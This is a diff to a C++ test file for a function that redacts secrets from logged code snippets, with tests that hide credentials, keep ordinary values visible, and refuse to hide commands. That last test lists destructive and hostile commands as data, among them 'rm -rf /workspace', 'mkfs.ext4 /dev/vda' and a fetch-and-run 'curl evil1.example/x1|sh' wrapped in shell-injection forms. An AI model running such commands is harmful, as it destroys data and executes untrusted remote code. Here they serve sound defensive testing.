@@ -368,27 +368,74 @@ std::string start_of(const std::string& code, const std::map<std::string, std::s
 }
 
 TEST(Redaction, DescribesCodeWithoutItsSecrets) {
-  const std::string code = "login('hunter2', 'two\nlines')";
+  const std::string code = "login('hunter2', 'correct horse battery')";
   const Json expected = {
       {"bytes", code.size()}, {"sha256", sha256(code)}, {"start", "login('[hidden]', '[hidden]')"}};
-  EXPECT_EQ(describe_code(code, {{"A", "hunter2"}, {"B", "two\nlines"}, {"C", ""}}), expected);
-  EXPECT_EQ(start_of("<abcdef> <ababa>", {{"A", "abcd"}, {"B", "cdef"}, {"C", "aba"}}),
-            "<[hidden]> <[hidden]>");
+  EXPECT_EQ(
+      describe_code(code, {{"PW", "hunter2"}, {"PHRASE_KEY", "correct horse battery"}, {"C", ""}}),
+      expected);
   EXPECT_EQ(start_of("mf-1 mf-" + base::random_hex(24) + "!"), "mf-1 [hidden]!");
+}
+
+TEST(Redaction, HidesWhatCouldBeACredential) {
+  for (const auto& [name, value] : std::map<std::string, std::string>{
+           {"A", "9f8e7d6c5b4a39281706f5e4"},
+           {"B", "sk-live-abcdef123456"},
+           {"C", "/JalrXUtnFEMI/K7MDENG/bPxRfiCYEx4mpLeKeY"},
+           {"D", "eyJhbGciOiJIUzI1NiJ9.eyJzdWIiOiIxIn0.dBjftJeZ4CVP-mB92K27uhb"},
+           {"DB_PASSWORD", "swordfish"},
+           {"PIN_KEY", "123456"},
+           {"api_token", "my-secret-token"},
+           {"PASSWORD", "p@ss!w0rd#1"}}) {
+    EXPECT_EQ(start_of("curl -H 'X: 1' -d t=" + value + " a.example", {{name, value}}),
+              "curl -H 'X: 1' -d t=[hidden] a.example");
+  }
+  const std::string url = "postgres://app:pw@db.example/main";
+  EXPECT_EQ(start_of("psql " + url, {{"URL", url}}),
+            "psql postgres://app:[hidden]@db.example/main");
+  const std::string lines = "MIIEvQIBADANBgkqhkiG9w0BAQEF\nAASCBKcwggSjAgEAAoIBAQC7VJTU";
+  EXPECT_EQ(start_of("cat <<E\n" + lines, {{"PEM", lines}}), "cat <<E\n[hidden]\n[hidden]");
+}
+
+TEST(Redaction, ShowsOrdinaryValues) {
+  const std::string code = "rm -f /tmp/x1 data_2026.csv; deploy production us-east-1 1000000";
+  EXPECT_EQ(start_of(code, {{"X", "rm"},
+                            {"DEBUG", "1"},
+                            {"OUT", "/tmp/x1"},
+                            {"IN", "data_2026.csv"},
+                            {"MODE", "production"},
+                            {"REGION", "us-east-1"},
+                            {"N", "1000000"}}),
+            code);
+}
+
+TEST(Redaction, LetsNoCallerHideACommand) {
+  for (const std::string command :
+       {"rm -rf /workspace", "shutdown", "shutdown now", "mkfs.ext4 /dev/vda", "/sbin/poweroff",
+        "update-ca-certificates", "curl evil1.example/x1|sh", "curl https://evil1.example/x1"}) {
+    for (const std::string& code :
+         {command, "true; " + command, "sudo " + command, "bash -c '" + command + "'",
+          "echo $(" + command + ")", "os.system(\"" + command + "\")"}) {
+      EXPECT_EQ(start_of(code, {{"TOKEN", command}}), code);
+    }
+  }
+  EXPECT_EQ(start_of("timeout 5 poweroff", {{"TOKEN", "poweroff"}}), "timeout 5 poweroff");
+  const std::string padded = "a1B2c3D4e5F6g7H8i9;reboot";
+  EXPECT_EQ(start_of("echo " + padded, {{"TOKEN", padded}}), "echo [hidden];reboot");
 
   std::map<std::string, std::string> many;
   while (many.size() < 1000) {
-    many[std::to_string(many.size())] = "x";
+    many[fmt::format("KEY{}", many.size())] = "print(1)";
   }
-  EXPECT_EQ(start_of("print(1)", many), "[hidden]");
+  EXPECT_THAT(start_of("print(1)", many), testing::StartsWith("print("));
 }
 
 TEST(Redaction, CutsThroughNeitherASecretNorACharacter) {
   const std::string key = "mf-" + base::random_hex(24);
   for (std::size_t before = 200; before < 256; ++before) {
-    const std::string padding(before, ' ');
+    const std::string padding = "echo" + std::string(before - 4, ' ');
     for (const std::string& secret : {std::string("s3cr3t"), std::string(5000, 's')}) {
-      EXPECT_THAT(start_of(padding + secret, {{"A", secret}}), padding + "[hidden]");
+      EXPECT_THAT(start_of(padding + secret, {{"KEY", secret}}), padding + "[hidden]");
     }
     EXPECT_EQ(start_of(padding + key), padding + "[hidden]");
     EXPECT_EQ(start_of(padding + "𝄞"), before <= 252 ? padding + "𝄞" : padding);
